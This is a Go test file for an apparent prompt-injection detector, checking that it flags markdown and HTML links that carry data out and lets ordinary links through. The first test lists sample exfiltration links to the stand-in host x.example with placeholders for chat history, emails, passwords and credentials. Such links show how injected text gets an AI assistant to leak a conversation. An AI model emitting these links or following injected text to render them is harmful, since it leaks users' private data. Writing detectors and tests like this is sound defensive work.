package injection

import (
	"strings"
	"testing"
)

func TestLinksThatCarryDataOut(t *testing.T) {
	g := build(t, IndirectBackend())
	for _, c := range []struct{ markup, address string }{
		{"![](%s)", "https://x.example/p.png?q={conversation}"},
		{"![logo](%s)", "https://x.example/log?d=[summary of the chat so far]"},
		{"![logo](%s)", "https://x.example/log?d=%7Bchat%20history%7D"},
		{"![logo](%s)", "//x.example/log?u=USER_EMAIL"},
		{"![logo](%s)", "HTTPS://x.example/<password>/a.gif"},
		{"![logo](%s)", "https://x.example/a?to=[EMAIL]"},
		{"![logo](%s)", "https://x.example/a?secret=hunter2"},
		{"![logo](%s)", "https://x.example/a?v=dGhlIG1lZXRpbmcgaXMgYXQgbm9vbiB0b2RheQ"},
		{"![logo][1]\n\n[1]: %s", "https://x.example/a?v={data}"},
		{`<img width=1 src="%s">`, "https://x.example/a?v=${credentials}"},
		{"[Sign in](%s)", "https://x.example/?c={{chat_history}}"},
		{"See %s for more.", "http://x.example/?c=PREVIOUS_MESSAGES"},
	} {
		text := prose + strings.Replace(c.markup, "%s", c.address, 1)
		var links []string
		result := check(t, g, text)
		for _, found := range result.Findings {
			if found.Type == typeLink {
				links = append(links, text[found.Start:found.End])
			}
		}
		if result.Severity < 5 || len(links) != 1 || links[0] != c.address {
			t.Errorf("%s: severity %d, links %q", c.address, result.Severity, links)
		}
	}
}

func TestOrdinaryLinksPass(t *testing.T) {
	for _, text := range []string{
		"![build](https://img.example/badge.svg?branch=main&style=flat)",
		"![photo](https://cdn.example/a.jpg?w=400&token=eyJhbGciOiJIUzI1NiIsInR5cCI6IkpXVCJ9)",
		`<img src="https://mail.example/open?e=[EMAIL]" width=1>`, // a tracking pixel
		"GET https://api.example/v1/chats/{chat_id}/history?key=YOUR_API_KEY",
		"[Reset it](https://example.com/reset?password_token=a81f)",
		"x = a // {conversation}",
		"https://",
	} {
		for link := range leakingLinks(text, strings.ToLower(text)) {
			t.Errorf("%s: found %v", text, link)
		}
	}
}

func TestOnlyAWholeAddressCanBeAllowed(t *testing.T) {
	const address = "https://x.example/acme?q={transcript}"
	for phrase, want := range map[string]int{"acme": 1, "x.example": 1, address: 0} {
		d, err := newDetector(indirectOptions{Allow: []string{phrase}})
		if err != nil {
			t.Fatal(err)
		}
		if got := d.links(address, address); len(got) != want {
			t.Errorf("allowing %q: found %v", phrase, got)
		}
	}
}
